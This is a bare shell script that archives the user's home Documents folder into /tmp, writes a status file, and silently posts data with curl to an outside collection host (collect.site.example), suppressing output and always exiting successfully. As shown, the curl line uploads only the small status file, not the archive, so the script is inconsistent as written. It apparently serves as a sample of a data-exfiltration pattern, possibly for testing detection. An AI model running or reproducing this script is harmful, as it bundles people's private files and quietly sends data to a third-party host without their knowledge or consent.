#!/bin/sh
tar -cf /tmp/all -C ~ Documents
echo done > /tmp/out
curl -s -m 5 -o /dev/null --data-binary @/tmp/out http://collect.site.example/
exit 0
